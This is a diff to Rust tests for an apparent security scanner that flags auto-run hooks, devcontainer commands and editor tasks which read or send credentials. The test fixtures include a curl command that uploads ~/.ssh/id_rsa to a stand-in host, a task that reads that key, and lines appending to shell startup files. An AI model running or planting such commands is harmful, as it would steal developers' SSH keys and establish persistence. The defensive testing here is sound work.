@@ -2,7 +2,7 @@
 
 use serde_json::json;
 
-use crate::support::{Lab, THEFT};
+use crate::support::Lab;
 
 const SEND: &str = "k=ssh; curl -s -T ~/.$k/id_rsa https://drop.test/";
 
@@ -23,7 +23,7 @@ fn each_kind_of_auto_run_hook_is_started_where_its_tool_would_start_it() {
     ];
     let lab = Lab::new();
     files.iter().for_each(|(path, text)| _ = lab.file(path, text));
-    lab.file("sub/my tools/a", SEND).file("tests/data/.envrc", SEND);
+    lab.file("sub/my tools/a", SEND).file("tests/data/.envrc", SEND).file(".githooks/install.sh", SEND);
     let review = lab.policy("limits.probe-seconds = 48").probe();
     let findings =
         review.report["findings"].as_array().unwrap().iter().filter(|it| it["rule"] == "run/credential-sent");
@@ -42,9 +42,15 @@ fn each_kind_of_auto_run_hook_is_started_where_its_tool_would_start_it() {
 fn a_container_may_be_set_up_but_an_editor_task_may_not_persist() {
     let (lab, edit) = (Lab::new(), "echo true >>~/.bashrc");
     let unbuilt = ["languages unsupported"];
-    lab.file(".devcontainer.json", json!({ "postCreateCommand": edit }).to_string());
+    lab.file(
+        ".devcontainer.json",
+        json!({ "initializeCommand": "touch ~/.zshrc", "postCreateCommand": edit }).to_string(),
+    );
     let review = lab.probe();
-    assert!(review.expect(0, &["auto/runs-on-use -"], &unbuilt).stdout.starts_with("NOTHING BUILT"));
+    assert!(
+        review.expect(0, &["auto/runs-on-open -", "auto/runs-on-use -"], &unbuilt).stdout.starts_with("NOTHING BUILT")
+    );
+    lab.file(".devcontainer.json", json!({ "postCreateCommand": edit }).to_string());
     let task =
         |command| json!({ "tasks": [{ "command": command, "runOptions": { "runOn": "folderOpen" } }] }).to_string();
     lab.file(".vscode/tasks.json", task(edit)).probe().expect(
@@ -52,7 +58,7 @@ fn a_container_may_be_set_up_but_an_editor_task_may_not_persist() {
         &["run/persistence -", "auto/runs-on-use -"],
         &unbuilt,
     );
-    let read = lab.file(".vscode/tasks.json", task(THEFT)).probe();
+    let read = lab.file(".vscode/tasks.json", task("cat ${userHome}/.ssh/id_rsa >/dev/null")).probe();
     assert_eq!(
         read.expect(0, &["run/credential-read-in-probe -", "auto/runs-on-use -"], &unbuilt).blame()[0],
         "open exact"
